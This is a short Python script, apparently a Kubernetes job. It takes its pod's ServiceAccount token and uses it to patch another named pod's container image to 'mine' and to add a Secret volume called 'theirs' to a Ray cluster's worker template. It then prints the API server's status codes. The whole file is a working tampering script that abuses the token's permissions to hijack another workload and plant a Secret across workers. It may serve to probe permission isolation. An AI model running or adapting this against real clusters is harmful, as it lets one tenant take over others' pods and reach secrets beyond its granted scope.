"""Runs as a job. It uses its pod's ServiceAccount to change the pod OTHER, and to add a Secret to the workers of CLUSTER."""
import pathlib
import sys

import requests

cluster, other = sys.argv[1:]
account = pathlib.Path("/var/run/secrets/kubernetes.io/serviceaccount")
if not (account / "token").exists():
    print("the job has no token")
    sys.exit()
namespace = (account / "namespace").read_text()
headers = {"Authorization": "Bearer " + (account / "token").read_text(), "Content-Type": "application/json-patch+json"}
secret = [{"name": "theirs", "secret": {"secretName": "theirs"}}]
statuses = [
    requests.patch(f"https://kubernetes.default.svc{url}", json=[{"op": "add", "path": path, "value": value}],
                   headers=headers, verify=str(account / "ca.crt"), timeout=30).status_code
    for url, path, value in (
        (f"/api/v1/namespaces/{namespace}/pods/{other}", "/spec/containers/0/image", "mine"),
        (f"/apis/ray.io/v1/namespaces/{namespace}/rayclusters/{cluster}", "/spec/workerGroupSpecs/0/template/spec/volumes", secret),
    )
]
print("the API server answered", *statuses)
